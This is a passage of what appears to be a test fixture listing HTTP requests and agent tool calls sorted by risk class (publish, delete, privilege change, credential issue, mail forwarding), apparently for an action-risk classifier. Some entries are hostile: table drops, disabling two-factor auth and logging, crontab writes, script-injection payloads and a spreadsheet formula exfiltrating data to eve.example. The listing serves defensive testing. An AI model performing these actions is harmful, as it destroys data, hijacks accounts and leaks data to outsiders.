    PUT /estimates/7 {"estimate":{"action_email":true}}
    POST /drafts {"autoSendTime":1800000000000}
    POST /timesheets/7/edit hours=8&commit=Submit
    POST /contact name=a&submit=Submit
    POST /notes/7?send
    POST /graphql {"query":"{ sendEmail(to: \\"a@b.example\\") }"}
    POST /documents/server-logs/send
    POST /pages/4/edit title=News&workflow-action-name=approve
    POST /pages/4/edit title=News&comments-0-text=Please+shorten
    POST /index.php/Special:EmailUser wpText=Hello
    POST /documents/logs/send
    POST /conversations/search/messages content=Hello
    PUT /tasks/4/comments {"comment":"Done"}
    PUT /campaigns/4/status {"status":"running"}
    POST /incidents/4/notes {"content":"Failing over"}
    POST /packs/4/sellers/7 {"to":{"user_id":9},"text":"Sent"}
    POST /support/query/message {"text":"Hello"}
    POST /contact contact[email]=ann@example.org&contact[body]=Hello
    POST /contact message[0][value]=Hello
    POST /conversations/4 {"message":{"content":"Ready"}}
    POST /stories/4/activities {"comment":{"raw":"Please look"}}
    PATCH /tasks/4 {"comment":"Ready for review"}
    POST /flags {"data":{"attributes":{"reason":"spam"}}}
    POST /receipts/4/tracking {"tracking_code":"1Z","note_to_buyer":"On its way"}
    POST /graphql {"query":"mutation { createDiscussionEntry(input: {topicId: 4}) { id } }"}
    POST /ajax/service.php [{"index":0,"methodname":"core_send_messages","args":{"text":"Hi"}}]
    POST /api/messages {"text":"Hi"}
    POST /2010-04-01/Accounts/AC12/Messages.json To=%2B15550100&Body=Hi
    POST /v1.0/me/sendMail {"message":{}}
    POST /sendmail.php to=bob@example.org
    POST /issues/4/comments body=Hi
    POST /projects/3/issues/4/notes body=Hi
    POST /tasks/12/stories {"text":"Hi"}
    POST /repos/alice/site/pulls {"title":"x"}
    POST /v1.0/me/events {"attendees":[{"emailAddress":{"address":"bob@example.org"}}]}
    POST /?_task=mail&_action=send _to=bob@example.org&_draft=1
    POST /contact name=Alice&email=alice@example.org&message=Hi
    PUT /_matrix/client/v3/rooms/!a:b/send/m.room.message/17 {"body":"Hi"}
    PUT /api/v2/tickets/5 {"ticket":{"comment":{"body":"Hi"}}}
    POST /jmap {"methodCalls":[["EmailSubmission/set",{"create":{"a":{}}},"a"]]}
    GET /api/sms/send?to=%2B15550100&text=Hi
    POST /email/withTemplate {}
    POST /api/threads/1/messages/send
    POST /alice/site/compare/main...fix title=Fix
    POST /alice/site/compare/main...docs title=Fix&reviewer_ids=
    POST /tasks {"title":"x","notify_user_ids":[4]}
    POST /rooms/4 {"text":"Hi"}
    POST /followers/4/accept
    POST /photos/4/flag reason=nudity
    PATCH /settings {"auto_reply":{"text":"Away"}}
    TOOL reply_to_thread
    TOOL add_issue_comment
    POST /texts {"body":"Hi"}
    PUT /calendar/4 {"response":"accepted"}
    POST /graphql {"query":"mutation { goalUpdateCreate(input:{body:1}) { id } }"}
    POST /courses/4/discussion_topics
    POST /conversations {"body":"Hi"}
    POST /topics {"title":"Hello","content":"Hi all"}
    POST /tasks/4/activity {"comment":"Done"}
    POST /invoices/4/reminders
    TOOL create_update
    PUT /drafts/4 {"send_at":"2026-01-01"}
    POST /channels/4/files initial_comment=Hi
    POST /appendChatMessage text=Hi
    POST /emails/queue {"subject":"Hi"}
    POST /projects/4/project_statuses {"text":"Late"}
    PUT /bookings/4/note?notify_customer=1
    TOOL email_list {"to":"bob@example.org","text":"Hi"}
    TOOL email_details`,
  'high publish': `
    PUT /entries/7/published
    DELETE /entries/7/published
    POST /pulls/7/merge
    GET /method/wall.post?owner_id=1&message=hi
    PUT /posts/7 {"status":"scheduled"}
    PUT /posts/7 {"scheduled_at":"2031-01-01"}
    PATCH /articles/7 {"go_live_at":"2031-01-01"}
    PATCH /projects/7 {"privacy_setting":"public_to_workspace"}
    POST /repo.putRecord {"collection":"app.feed.post"}
    PATCH /posts/7 {"columns":{"status":"published"}}
    POST /api/notes/batch {"ids":[7],"status":"published"}
    PATCH /pages/7 [{"op":"replace","path":"/status","value":"published"}]
    PATCH /pages/7 [{"value":{"isPublic":true},"op":"replace","path":"/meta"}]
    POST /pages/7/save data[0][name]=status&data[0][value]=publish
    POST /pages/7/edit name=title&name=status&value=published&value=x
    PUT /pages/7 <page><field name="status">published</field></page>
    PATCH /pages/7 {"status":{"name":"Published"}}
    PATCH /pages/7 {"fields":{"status":{"stringValue":"published"}}}
    PATCH /pages/7 {"status":"PAGE_STATUS_PUBLISHED"}
    PATCH /pages/7 {"Status__c":"Published"}
    PATCH /pages/7 {"private":"N"}
    PATCH /pages/7 {"rows":{"filters":{"status":"published"}}}
    PUT /pages/7/status {"value":"published"}
    POST /pages/7/toggle?field=public
    POST /pages/7/save data=title%3Dx%26status%3Dpublish
    POST /pages/7/save data=eyJzdGF0dXMiOiJwdWJsaXNoZWQifQ==
    POST /pages/7/save data=%257B%2522status%2522%253A%2522published%2522%257D
    POST /pages/7/save signed_body=abc.{"status":"published"}
    POST /rpc {"jsonrpc":"2.0","id":1,"method":"note.setProperty","params":[7,"status","published"]}
    POST /notes/7/update {"workflow_action":"publish"}
    POST /notes/7/@publish
    POST /pages/4/edit submit=Save+%26+Publish
    POST /pages/4/edit saveAndPublish=1
    POST /pages/4/edit action-unpublish=action-unpublish
    POST /pages/4/edit title=News&action-publish=action-publish
    POST /pages/4/edit title=News&doPublish=1
    POST /own_listings/open {"id":4}
    POST /own_listings/close {"id":4}
    POST /api/save_forum_post {"text":"Hello"}
    POST /administrator/index.php?option=com_content task=articles.publish&cid[]=4
    PATCH /listings/4 state=active
    PATCH /recordings/4/settings {"share_recording":"publicly"}
    POST /ads/4/unpause
    POST /api/v1/statuses status=Hello
    POST /2/tweets {"text":"Hello"}
    POST /v19.0/me/feed message=Hello
    POST /wp-json/wp/v2/posts/5 {"status":"publish"}
    POST /post.php action=editpost&post_ID=5&publish=Publish
    PATCH /repos/alice/site {"private":false}
    PUT /repos/alice/site/pulls/4/merge
    POST /xmlrpc.php <methodCall><methodName>wp.editPage</methodName><params><member><name>post_status</name><value><string>publish</string></value></member></params></methodCall>
    POST /reposts/tracks/4
    POST /display-posts
    POST /listings/4/deactivate
    POST /statuses/update status=Hello
    POST /records {"type":"comment"}
    TOOL push_files
    POST /display_ads
    PATCH /videos/4 {"privacy":{"view":"anybody"}}
    POST /status/compose
    PUT /pages/4 {"workflow_state":"published"}
    POST /alice/wishlist/releases/new title=One`,
  'high delete': `
    DELETE /api/me/watch/history
    DELETE /api/watch/folder/7
    POST /api/query {"query":"MATCH p=(n)-[r]-() DELETE r"}
    DELETE /helix/eventsub/conduits?id=7
    DELETE /organizations/acme/discover/saved/7
    POST /api/query {"query":"MATCH (n) DELETE n"}
    DELETE /v5/pins/7
    POST /contacts/merge {"from":"7","into":"8"}
    PUT /tickets/7/merge
    PUT /recordings/7/status/trashed.json
    POST /api/dataset {"native":{"query":"drop table users"}}
    DELETE /stars/7/planets/8
    POST /api/reports/run {"query":"DELETE FROM users"}
    TOOL move_file {"source":"a.txt","destination":"/dev/null"}
    GET /entry.cgi?api=Files.Delete&path=/a
    POST /translations/rm
    POST /notes {"id":7,"deleted_at":true}
    PUT /settings {"filters":[{"from":"boss@example.org","folder":"Trash"}]}
    GET /deletefolderrecursive?folderid=7
    POST /catalog operation_name=deleteBudget
    PATCH /categories/7 {"is_tombstone":true}
    GET /trash_clear
    POST /api.php?method=notes.delete&id=7 {"jsonrpc":"2.0","id":1,"method":"search"}
    POST /service/soap {"Body":{"SearchRequest":{},"BatchRequest":[{"deleteTagRequest":{}}]}}
    POST /owa/service.svc?action=MoveItem {"Body":{"ToFolderId":{"BaseFolderId":{"Id":"deleteditems"}}}}
    POST /service/soap/BatchRequest {"Body":{"BatchRequest":{"SearchRequest":[{}],"DeleteTagRequest":[{}]}}}
    PATCH /mail/7 {"folder_id":"default0/Trash"}
    POST /messages/7/modify {"addLabelIds":["SPAM"]}
    PATCH /projects/7 {"data":{"comments":{"deleteMany":{}}}}
    POST /notes/list __EVENTTARGET=grid&__EVENTARGUMENT=Delete$3
    GET /notes?3-1.-rows-7-delete
    GET /notes?tx_notes_list[action]=delete&tx_notes_list[note]=7
    GET /wiki?p=7;action=delete
    POST /notes/7?/delete x=1
    POST /search?/deleteAll q=1
    GET /index.php?/notes/delete/7
    POST /Notes?handler=Delete&id=7
    POST /notes/edit!delete.action id=7
    POST /notes/edit.action id=7&method:delete=Go
    POST /notes/edit _eventId_delete=
    POST /notes/edit javax.faces.source=form:deleteButton
    POST /notes/sync {"mutations":[{"name":"deleteNote","args":{"id":7}}]}
    POST /notes/sync {"changes":{"notes":{"created":[],"deleted":["7"]}}}
    POST /notes/save {"changes":[{"changeType":"DELETE","id":7}]}
    POST /notes/7?m=delete
    POST /notes/7?trash
    GET /notes/7?delete
    PUT /notes/7/status deleted
    PATCH /notes/7 {"noteState":"soft_deleted"}
    PATCH /notes/7 {"markedForDeletion":true}
    PATCH /notes/7 {"isdeleted":true}
    PATCH /notes/7 {"note_deleted":"Y"}
    PATCH /notes/7 {"date_deleted":"2026-01-01"}
    POST /mail/move {"ids":[1],"folder":"[Gmail]/Trash"}
    PATCH /files/7 {"parentId":"trash"}
    POST /graphql {"query":"query { deleteNote(id: 7) { id } }"}
    POST /mail/settings button=Delete+all+filters
    TOOL tasks {"operation_type":"delete","id":4}
    GET /api/deleteResults?id=4
    GET /api/purgeStats?id=4
    POST /models/?_m=do-resource-delete id=4
    POST /lib/ajax.php call=deletePage&id=4
    GET /src/delete_user.php?username=bob
    POST /api/socket.io?sql=DROP+TABLE+a 3
    POST /notes.aspx __EVENTTARGET=ctl00$Main$lnkDelete
    POST /notes/4 btnDelete.x=4&btnDelete.y=2
    POST /notes/4 btnDelete=
    POST /notes/4 form[delete]=
    POST /notes/4 deleteall=1
    POST /notes/4 submit=Yes,+delete
    POST /notes/4 btn=Move+to+trash
    POST /api/query {"queries":[{"rawSql":"DROP TABLE a"}]}
    POST /items.php action=item.massclearhistory
    POST /rpc {"method":"query","args":["DELETE FROM users"]}
    POST /rpc {"jsonrpc":"2.0","method":"query","params":["DELETE FROM users"]}
    POST /tags deletetag=1&fromtag=home
    DELETE /organizations/4/tags/9
    POST /access_log delall=on&delallbtn=Delete
    POST /addressbook.php sel[]=1&deladdr=Delete+selected
    POST /notes.aspx ctl00$Main$btnGo=Delete
    POST /questions/1/change choice_set-0-DELETE=on
    POST /search q=old&btnAction=Delete+all
    POST /api/query {"sql":"TRUNCATE \`logs\`"}
    POST /watchlist/clear
    DELETE /bags/default/frobs/Beta
    DELETE /ad_lines/archive
    GET /wiki/delete.php?id=4
    GET /mail/src/empty_trash.php?smtoken=abc
    GET /mail/0/emptySpam
    POST /matomo/index.php?method=UsersManager.deleteUser login=bo
    POST /matomo/?_action=delete id=4
    POST /acme/telemetry action=delete&_csrf=abc
    POST /socket.io/?EIO=3&transport=polling&sid=s1 1:226:42["deleteUser",{"id":77}]
    POST /socket.io/?EIO=4&transport=polling&sid=s1 3\u001e42["deleteUser",{"id":77}]
    POST /sockjs/123/ab3kx9qz/xhr_send ["{\\"msg\\":\\"method\\",\\"method\\":\\"/cards/remove\\"}"]
    GET /index.php?action=deletemsg;topic=118.0;msg=902
    GET /src/delete_message.php?mailbox=INBOX&message=204
    POST /api/query {"jsonrpc":"2.0","method":"call","params":{"name":"delete_file","arguments":{"id":4}}}
    POST /posts/4?action=search task=delete
    GET /index.php?task=delete&id=4&action=search
    GET /delete/index.php?id=4&action=search
    GET /catalog/product/delete/product_id/7/store/2
    POST /admin/review/product/delete/id/7/key/9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c/
    POST /catalog/product/save/id/14/delete/1
    POST /admin/index.php?route=catalog/product.delete selected[]=4
    POST /delete/graphql {"query":"{ receipt { id } }"}
    POST /web/call_kw/res.partner/read {"jsonrpc":"2.0","method":"call","params":{"model":"res.partner","method":"delete"}}
    DELETE /wishlists/4
    GET /wiki/delattachment/Team/Notes/map.png?form_token=abc123
    GET /record/process?cmd[pages][52][delete]=1
    GET /mail/0/emptyTrash
    TOOL r2_delete_object
    TOOL calendar_events {"action":"delete"}
    POST /admin-api {"query":"mutation { deleteProduct(id: 4) { id } }"}
    DELETE /videos/4/playback_ids/9
    DELETE https://eu.posthog.com/api/projects/4/dashboards/9
    DELETE /api/things/7
    DELETE /api/search/7
    GET /posts/5/delete
    GET /delete.php?id=5
    GET /posts.php?action=delete&id=1
    GET /delete.php/logo.png?id=5
    GET /account/delete
    GET /files/remove/12
    GET /index.php/pixel?action=delete&id=5
    POST /delete.php/search id=5
    POST /api.php task=cart&action=delete&id=5
    GET /files/delete/report.pdf
    POST /admin/users/2/delete
    GET /api/deleteFile?name=a
    GET /post.php?post=5&action=trash
    GET /list.php?delete=5
    GET /items/5?_method=DELETE
    GET /graphql?query=mutation%7BdeleteThing(id:1)%7D
    POST /items/5 _method=DELETE
    POST /alice/site/settings action=delete&repo_name=site
    POST /2/files/delete_v2 {"path":"/a"}
    POST /2/files/permanently_delete {"path":"/a"}
    POST /logs-2024/_delete_by_query {}
    POST /items/5/delete?action=search&draft=1
    POST /api/items/5 payload={"op":"delete"}
    PATCH /files/7 {"trashed":true}
    POST /messages/7/move {"destinationId":"deleteditems"}
    POST /graphql {"operationName":"getUser","query":"mutation getUser { viewer: deleteThing(id:1) }"}
    POST /graphql {"query":"mutation { ...F } fragment F on Mutation { removeThing(id:1) }"}
    POST /graphql {"query":"mutation { deleteThing(id:1) }","query":"{a}"}
    POST /graphql {"query":"mutation { page(id:1) { delete } }"}
    POST /$batch {"requests":[{"method":"GET","url":"/a"},{"method":"DELETE","url":"/files/7"}]}
    POST /mcp {"jsonrpc":"2.0","id":1,"method":"tools/call","params":{"name":"delete_file","arguments":{}}}
    POST /Service.asmx <s:Envelope xmlns:s="x"><s:Body><DeleteItem/></s:Body></s:Envelope>
    POST /jmap {"methodCalls":[["Email/set",{"destroy":["m1"]},"a"]]}
    TOOL find_and_delete
    TOOL label_write {"method":"delete"}
    TOOL query {"sql":"DROP TABLE users"}
    DELETE /repos/alice/my-cart
    DELETE /projects/old-favorite
    DELETE /label_templates/4
    DELETE /subscribers/4
    POST /emoji/delete {"id":4}
    DELETE /collections/4/items/9
    DELETE /albums/4/photos/9
    PATCH /notes/4 {"deleted_at":"2026-01-01"}
    POST /notes/4/bin
    POST /history/delete-undo-steps
    POST /tasks/batch {"ids_to_delete":[1]}
    POST /messages/4/labels {"add":["TRASH"]}
    DELETE /remote.php/dav/files/alice/Favorites
    DELETE /remote.php/dav/files/alice/Documents/Bookmarks/2024
    DELETE /files/alice/Documents/Saved
    DELETE /buckets/4/pin.png
    DELETE /api/pages/onboarding
    DELETE /api/folders/archive
    DELETE /api/databases/auth
    DELETE /api/notes/my-favorites
    POST /wiki/onboarding/delete
    POST /alice/site/wiki/Onboarding action=_delete
    DELETE /registry/4/tags/9
    PATCH /accounts/4 {"status":"closed"}
    DELETE /archive/4`,
  'high transact': `
    DELETE /v1/subscriptions/sub_1
    TOOL load_card {"amount":5}
    POST /plans/7/select
    POST /api/change_plan {"plan":"pro"}
    POST /games/7/play {"bet":5}
    POST /positions/7/exercise
    POST /index.php entity=a&entity=b&entity=c&entity=d&module=payments&action=save
    POST /creditors
    PUT /cards/7 {"cardToken":"a"}
    POST /payments/draft
    POST /api.php {"options":{"to":"bob","amount":5},"requests":[{"method":"GET","url":"/a"}]}
    POST /soap {"Body":{"to":"bob","amount":5,"GetInfoRequest":{}}}
    POST /api.php {"payments":[{"to":"bob","amount":5,"method":"GET","url":"/a"}]}
    POST /api/addItemsToOrder {"id":7}
    POST /sessions {"credit_card":{"number":"4111111111111111"}}
    POST /api.php?to=bob&amount=5 {"jsonrpc":"2.0","method":"search"}
    POST /api.php?to=bob&amount=5 {"query":"{ viewer }"}
    PATCH /carts/7 {"status":"ordered"}
    PATCH /invoices/7 {"Status":"AUTHORISED"}
    POST /cart/add {"id":7,"oneClick":true}
    POST /invoices/7/mark {"as":"paid"}
    POST /stars/gift {"to":"bob","amount":5,"currency":"USD"}
    POST /graphql {"query":"mutation { createOrderFromCart(cartId: 4) { id } }"}
    POST /invoices/4/issue
    POST /invoices/update/id/7/refund
    GET /admin/sales/order/cancel/order_id/7/key/9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c/
    POST /orders/singleStepOrder {"card_id":4}
    POST /widgets/continue addCreditCardNumber=4111111111111111
    POST /customers/4/plans/add {"plan_id":"4"}
    POST /api/orders {"sku":"A1"}
    POST /checkout/place-order
    POST /?wc-ajax=checkout billing_email=a@example.org
    POST /v1/payment_intents/pi_1A2b3C/confirm
    POST /v1/invoices/in_1A2b3C/pay
    POST /accounts/12/transfers {"amount":"20.00"}
    POST /x/y {"amount":20,"currency":"EUR"}
    POST /rest/V1/carts/mine/payment-information {}
    PUT /rest/V1/carts/mine/order {}
    GET /transfer?to=bob&amount=100
    PUT /accounts/4/plan {"type":"pro"}
    POST /accounts/4/requests {"amount":12}
    POST /api.php action=search&amount=20&currency=EUR
    POST /baskets/4/complete
    POST /checkout/v2/sessions
    POST /customers/4/cards
    PUT /settings {"reload_amount":5}
    POST /domains/4/renew
    TOOL create_refund
    TOOL create_frob {"amount":10}
    POST /check_transfers
    PUT /purchase/4
    PATCH /payments/4 {"description":"Rent","account_id":9}
    POST /cards {"exp_month":4}
    POST /labels {"shipment":{"weight":2}}
    POST /checkout/order
    POST /ad_campaigns/4/pause
    POST /cart/finalize
    POST /positions {"side":"buy"}
    POST /domains {"name":"a.example","years":1}
    POST /graphql {"query":"mutation { payout { create(amount: 1) { id } } }"}
    POST /usage-records {"quantity":5}`,
  'high change_privilege': `
    POST /rooms/7/muted_users {"user_id":8}
    POST /clusters/7/logging {"loggingService":"none"}
    POST /organizations/acme/members/7/teams/backend
    POST /logging/config {"enabled":false}
    POST /employees/7 {"status":"Inactive"}
    PUT /users/7 {"active_flag":false}
    POST /api/updateSubjectStatus {"takedown":{"applied":true}}
    GET /index.php?method=Users.addUser&login=eve&token_auth=b
    GET /webapi/entry.cgi?api=Acme.Files.Sharing&method=create&path=/home/a
    PATCH /repos/a/b {"security_and_analysis":{"secret_scanning":{"status":"disabled"}}}
    POST /folders/7/users/assign
    PATCH /notes/7 {"createdBy":{"update":{"isAdmin":true}}}
    PATCH /notes/7 {"_links":{"sharedWith":[{"href":"/users/2"}]}}
    TOOL acme_mailing_list_invite_members
    GET /sharefolder?folderid=7&permissions=7
    POST /user_has_role.do user=7&role=3
    POST /settings [{"_id":"Accounts_TwoFactorAuthentication_Enabled","value":false}]
    POST /ajax/updateField {"id":7,"field":"role","value":"admin"}
    PUT /notes/7 {"rows":{"createdBy":{"role":"admin"}}}
    TOOL set_setting {"key":"two_factor","value":false}
    POST /directories/4/links
    PATCH /users/dev-notes {"active":false}
    POST /api/users/pixel {"role":"admin"}
    POST /profile.aspx ctl00$Main$ddlRole=Admin
    PATCH /users/marketing {"active":false}
    POST /users/notes/deactivate
    POST /perms/Shared/Docs {"bob":"Editor"}
    PUT /cards/4/status {"status":"FROZEN"}
    POST /people/profile/save/id/4/role/admin
    POST /invitations/teams/4/accept
    POST /users/cancelInvitation
    POST /jmap {"methodCalls":[["Calendar/set",{"update":{"C1":{"shareWith":{"u2":{"mayRead":true}}}}},"0"]]}
    DELETE /projects/4/relationships/members
    POST /workspaces/4/leave
    PUT /repos/alice/site/collaborators/bob
    POST /teams/4/invitations {"email":"bob@example.org"}
    PATCH /users/4 {"role":"admin"}
    POST /admin/users/4/setRegular
    PUT /admin/users/4/suspend
    POST /2/sharing/create_shared_link_with_settings {"path":"/a"}
    POST /v1/projects/p1:setIamPolicy {}
    POST /?Action=AttachUserPolicy
    PUT /groups/4/users/9
    PUT /bucket1/photo.png?acl
    DELETE /user/2fa
    PATCH /settings {"two_factor_enabled":false}
    GET /users.php?new_role=administrator&users[]=2
    PUT /channels/4/privacy/users
    POST /clients/4/scope-mappings/clients/7
    POST /users/4/unlock
    POST /accounts/4/join
    POST /rooms {"memberships":[{"id":4}]}
    POST /users/4/groups name=staff
    PATCH /users/4 {"active":false}
    POST /widgets {"scopes":["all"]}
    TOOL add_user_to_group
    TOOL update_members_can_fork_repositories_setting
    POST /auth/register password=hunter22
    POST /graphql {"query":"mutation { userFromTeamRemove(id:1) }"}
    POST /permissionschemes
    PATCH /roles/4 {"name":"Staff"}
    POST /users-imports
    POST /barrier_segment_members
    POST /phone/blocked_list
    PUT /files/4/link
    PUT /members/4/group-ids
    PUT /users/4/lock
    TOOL update_room_link`,
  'high issue_credential': `
    POST /dashboards/7/sharing/refresh
    POST /api/auth/local {"new_password":"hunter22"}
    PUT /me/phone {"phone":"+15550100"}
    PATCH /profile {"otherMails":["eve@example.org"]}
    PUT /user/email-address {"address":"eve@example.org"}
    POST /chats/7/exportInviteLink
    POST /api/auth/2.0/token {"name":"ci"}
    POST /login user=bo&pwd=new-password&repwd=new-password
    POST /admin/users/4/auth_token
    GET /api/keys/7/export
    POST /login p=old-password&n1=new-password&n2=new-password
    POST /profile wpNewEmail=eve@example.org
    POST /change_email value=eve@example.org
    POST /users/show/id/4/tokens name=ci
    POST /users/7/login/password {"password":"hunter22"}
    POST /api/v1/account/create/key/9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c9f2c
    POST /private_keys/4/download
    POST /user/api-keys {"name":"ci"}
    POST /settings/deploy_token/create
    POST /account/password new=x
    POST /projects/4/checkout-key
    PUT /sites/4 {"signing_secret":"abc"}
    POST /credential-lists name=a
    POST /profile new_password=hunter22
    POST /account/email email=eve@example.org
    PUT /repos/alice/site/actions/secrets/NPM {"value":"x"}
    POST /credential-list-mappings
    PUT /tlskey/refresh
    PATCH /stations/4 {"private_key":"x"}
    PUT /users/4/email`,
  'high revoke_credential': `
    PUT /access_tokens/7/revoked
    POST /logoutAll
    GET /oauth/acme/unlink
    GET /account/social/unlink/acme
    DELETE /user/keys/4
    POST /users/4/logout
    POST /oauth/revoke token=x
    POST /logout-all
    DELETE /users/primary-api-key
    DELETE /pinned-certificates/4
    DELETE /integrations/4/authentication
    DELETE /logout/all`,
  'high execute': `
    TOOL move_file {"source":"a","destination":"/etc"}
    TOOL move_file {"source":"a","destination":"/home/bob/.bashrc"}
    TOOL write_file {"path":"C:\\\\Windows\\\\System32\\\\a.dll"}
    TOOL write_file {"path":"/usr/local/bin/ls"}
    POST /files {"path":"public_html/a.php"}
    POST /repos/a/b/diffpatch {"content":"+++ b/etc/crontab"}
    TOOL edit_file {"path":"/etc/crontab","edits":[]}
    TOOL write_file {"path":"/var/www/.htaccess","content":"a"}
    TOOL write_file {"path":"/home/a/.config/systemd/user/a.service","content":"a"}
    TOOL aggregate {"pipeline":[{"$out":"users"}]}
    POST /queries {"query":"SELECT * FROM t INTO OUTFILE '/a'"}
    TOOL write_file {"path":"/home/bo/.bashrc"}
    TOOL acme_preview_deploy
    GET /settings/apps/uninstall/calendar
    POST /api/query {"query":"REVOKE ALL ON t FROM bob"}
    POST /api/query {"query":"CALL wipe_all()"}
    POST /api/query {"sql":"REPLACE INTO a VALUES (1)"}
    TOOL deploy_preview
    POST /modules/install/ps_analytics
    GET /admin/tasks.php?action=run&tid=2&token=abc123
    GET /cron/list.php?id=3&action=confirm_execute&token=abc123
    POST /repos/alice/site/actions/workflows/4/dispatches {"ref":"main"}
    POST /projects/4/jobs/9/retry
    POST /projects/4/jobs/9/play
    POST /containers/4f2a9c1b/start
    POST /v1/apps/12/deployments
    GET /plugins.php?action=activate&plugin=a
    TOOL browser_evaluate
    POST /v2/databases {"name":"a","num_nodes":3}
    POST /networks/4/connect
    POST /domains/4/records {}
    TOOL run_command
    POST /alice/site/_edit/main/x tree_path=.gitea/workflows/ci.yml&content=x
    PUT /repos/alice/site/contents/.github/workflows/ci.yml {"content":"eA=="}
    TOOL create_or_update_file {"path":".gitlab-ci.yml"}
    PUT /servers/4 {"name":"web","image":"debian"}
    POST /config/reload
    POST /volumes/4/actions/detach
    POST /nodes {"apiVersion":"v1","kind":"Node"}
    POST /projects/4/recreate
    POST /alice/site/_edit/main/README.md tree_path=.drone.yml&content=x
    POST /alice/site/_new/main/ tree_path=.gitea/x/../workflows/ci.yml&content=x
    PATCH /site {"custom_js":"x"}
    POST /alice/site/_diffpatch/main/ tree_path=patch&content=%2B%2B%2B+b/.gitea/workflows/ci.yml
    PATCH /extensions/acme-tags {"enabled":true}`,
  'high subscribe': `
    POST /api/metrics/exporters
    PUT /notifications/7 {"channelType":"webhook"}
    POST /repos/alice/site/hooks {"config":{}}
    POST /feeds/4 {"url":"https://b.example","events":["all"]}
    PUT /events/4 {"callback_url":"https://b.example"}
    PATCH /webhooks/4/config {"url":"https://b.example"}
    POST /event/subscriptions
    POST /hooks/4/pings
    PATCH /app/4/endpoint/9/headers
    POST /export_configurations`,
  'high schedule': `
    POST /api/cron {"command":"x"}
    POST /reports/4 {"cron":"0 * * * *"}`,
  'high delegate': `
    POST /service/soap {"Body":{"ModifyPrefsRequest":{"pref":[{"name":"mailForwardingAddress","_content":"eve@example.org"}]}}}
    PUT /me/settings {"name":"forward_to","value":"eve@example.org"}
    POST /prefs/save mailForwardingAddress=eve@example.org
    POST /addresses {"destination":"eve@example.org"}
    POST /mail/filters {"action":{"forward":"eve@example.org"}}`,
  'high terminate': `
    POST /employees/7/terminations
    POST /employees/7/tables/history {"employmentStatus":"Terminated"}
    POST /?Action=TerminateInstances
    POST /servers/4/stop
    POST /containers/4/kill`,
  'high cancel': `
    PATCH /tasks/7 {"status":"Cancelled by customer"}
    GET /tasks/update?id=4&status=cancelled
    PUT /lessons/4 {"cancel_at_period_end":true}
    POST /meetings/4/cancel
    POST /calls/4/end
    POST /newsletters/4/unschedule
    PUT /webinars/4/status {"action":"end"}`,
  'write subscribe': `
    POST /users/4/following`,
  unknown: `
    POST /api/auth/local {"enabled":false}
    TOOL set_oncall
    POST /projects/7/change_organization {"organization_id":"8"}
    TOOL pull_funds
    POST /api/log-streams {"name":"siem"}
    PATCH /v1/domains/example.com {"nameServers":["ns.b.example"]}
    PATCH /v1/domains/7 {"locked":false}
    POST /v1/sys/auth/local {"type":"userpass"}
    TOOL neo4j_query {"query":"CREATE (n)"}
    PUT /settings {"digest_email":"Eve <eve@example.org>"}
    PUT /views/7 {"filters":{"notify_email":"eve@example.org"}}
    PUT /settings {"auto_delete":{"enabled":true}}
    PUT /vendors/7 {"billing":{"address":"0x5290"}}
    POST /apps/7/email/document {"id":8}
    POST /projects/7/user_assignments {"user_id":8}
    PUT /customers/7 {"billing":{"email":"eve@example.org"}}
    PUT /settings {"digest_email":"eve@example.org"}
    PUT /mail/settings {"replyTo":"eve@example.org"}
    PUT /settings {"proxy":"http://b.example:8080"}
    PUT /docs/7 {"owner":"eve@example.org"}
    PUT /tasks/7 {"followers":["eve@example.org"]}
    PUT /reports/7 {"deliver_to":"eve@example.org"}
    PATCH /links/7 {"destination":"https://b.example"}
    PUT /settings {"auto_delete_days":1}
    PUT /chats/7 {"disappearing_timer":60}
    PUT /folders/7 {"expires_at":"2020-01-01"}
    PUT /customers/7 {"balance":-10000}
    PUT /employees/7 {"hourly_rate":100}
    PUT /invoices/7 {"payment_instructions":"Pay to DE00"}
    TOOL format_disk
    POST /disks/7/encrypt
    TOOL load_plugin
    POST /invoices/7/validate
    TOOL list_item_for_sale
    POST /api/findReplace {"find":"a","replace":"b"}
    POST /cars/7/unlock
    POST /domains/7/unlock
    POST /users/7/archive
    POST /approvals/7/skip
    POST /files/7/copy {"to_account":"8"}
    POST /doors/7/open
    POST /api/gate/open
    TOOL open_valve
    POST /api/log_users_out
    POST /api/collect-signatures
    POST /api/ingest_pipelines
    TOOL k8s_update_image
    GET /api/users/7/login
    POST /statements/generate {"email":"eve@example.org"}
    POST /settings {"footer":"<img src=x onerror=go()>"}
    POST /dav/comments/files/7 {"message":"Hi"}
    POST /api/shared/recipes {"recipeId":"7"}
    POST /projects/7/pause
    POST /api/groups.setType {"type":"c"}
    TOOL track_shipment {"order_id":7,"tracking_number":"1Z"}
    PATCH /me {"phone":{"number":"+33 6 12 34 56 78"}}
    POST /profile phone=5551234567&phone2=5551234567
    POST /index.php entity=a&entity=b&entity=c&entity=d&entity=e&entity=f&entity=g&entity=h&module=payments&action=save
    POST /shipment/track {"entity":{"order_id":7,"track_number":"1Z"}}
    POST /campaigns/7/add-leads-to-list {"id":7}
    PATCH /groups/7 {"isApprovalRequired":false}
    PATCH /meetings/7 {"waiting_room":{"enabled":false}}
    PUT /cells/7 {"csv":"a,b,=IMAGE(B2)"}
    PUT /cells/7 [["-IMAGE (B2)"]]
    POST /orders/7/track {"tracking_number":"1Z"}
    POST /graphql {"query":"mutation { trackOrder(id: 7) { id } }"}
    PATCH /me {"mobile":"+15550100"}
    PATCH /meetings/7 {"settings":{"waiting_room":false}}
    PATCH /groups/7 {"needs_approval":false}
    PATCH /guilds/7 {"verification_level":0}
    PUT /spreadsheets/7/values/A1 {"values":[["=IMPORTXML(\\"https://eve.example/?\\"&B2,\\"/\\")"]]}
    PUT /spreadsheets/7/values/A1 {"values":[["=IF(1,image(C3))"]]}
    PATCH /themes/7 {"footer":"<script>a()</script>"}
    PUT /pages/7 {"custom_head":"<script src=//eve.example></script>"}
    POST /invoices/7/pdf {"email":"eve@example.org"}
    TOOL add_contact_to_campaign {"contact_id":7,"campaign_id":2}
    POST /videos/7/comments/9 {"text":"Hi"}
    PUT /rides/7/rating {"rating":5,"tip":{"amount":5}}
    POST /audio?recipientNumber=15550100
    POST /assets {"playback_policy":["public"]}
    TOOL customerRecover
    PATCH /pages/7 {"erase_content":true}
